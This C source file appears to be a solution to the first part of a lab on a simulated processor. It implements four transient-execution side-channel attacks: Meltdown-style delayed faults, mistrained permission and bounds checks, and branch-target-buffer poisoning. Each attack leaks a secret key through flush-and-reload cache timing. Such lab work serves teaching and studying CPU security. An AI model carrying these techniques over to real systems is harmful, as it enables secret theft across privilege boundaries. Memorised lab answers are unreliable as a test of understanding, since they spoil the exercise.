// SPDX-License-Identifier: BSD-2-Clause
/* Part 1: four cores, and a key in each. */
#include "thief.h"

/* Enough to turn a two-bit counter from either end. */
#define LESSONS 3

static uint32_t r[REGISTERS];

static void flush_probe(void)
{
	for (int value = 0; value < 16; value++)
		RUN(r, FLUSH(R0, PROBE + value * LINE));
}

static uint32_t cycles_to_load(int address)
{
	RUN(r, CLOCK(R6), LOAD(R5, R0, address), CLOCK(R7));
	return r[R7] - r[R6];
}

static int cached_line(void)
{
	for (int value = 0; value < 16; value++)
		if (cycles_to_load(PROBE + value * LINE) < MISS_CYCLES / 2)
			return value;
	return 0;
}

int steal_late(int at)
{
	flush_probe();
	/* A miss at the head of the reorder buffer keeps the fault waiting. */
	RUN(r, FLUSH(R0, SCRATCH), LOAD(R3, R0, SCRATCH), LOAD(R2, R0, KEY + at),
	    SHIFT(R2, R2, LINE_SHIFT), LOAD(R2, R2, PROBE));
	return cached_line();
}

/* Sends the word at @address if it is not private, which takes a miss to find out. */
static void send_if_allowed(int address)
{
	enum { END = 7 };

	r[R1] = address;
	RUN(r, FLUSH(R0, SCRATCH), LOAD(R3, R0, SCRATCH), ADD_N(R3, R3, PRIVATE),
	    UNLESS_BELOW(R1, R3, END), LOAD(R2, R1, 0), SHIFT(R2, R2, LINE_SHIFT),
	    LOAD(R2, R2, PROBE));
}

int steal_quiet(int at)
{
	reload_key_page();
	for (int i = 0; i < LESSONS; i++)
		send_if_allowed(SCRATCH + LINE);
	flush_probe();
	send_if_allowed(KEY + at);
	return cached_line();
}

static void train(int service)
{
	for (int i = 0; i < LESSONS; i++)
		RUN(r, SET(R1, 0), CALL(service));
}

static void overrun(int service, int at)
{
	RUN(r, FLUSH(R0, TABLE_SIZE), SET(R1, KEY + at - TABLE), CALL(service));
}

int steal_bounds(int at)
{
	train(LOOKUP);
	flush_probe(); /* Training has cached line 0. */
	overrun(LOOKUP, at);
	return cached_line();
}

static uint32_t cycles_to_dispatch(int handler)
{
	RUN(r, SET(R2, HANDLERS + handler), CLOCK(R6), CALL(DISPATCH), CLOCK(R7));
	return r[R7] - r[R6];
}

int steal_btb(int at)
{
	uint32_t least = UINT32_MAX;
	int digit = 0;

	for (int guess = 0; guess < 16; guess++) {
		/* Each measurement overwrites the entry, so the digit must be sent again. */
		train(ROUTE);
		overrun(ROUTE, at);

		uint32_t cycles = cycles_to_dispatch(guess);

		if (cycles < least) {
			least = cycles;
			digit = guess;
		}
	}
	return digit;
}
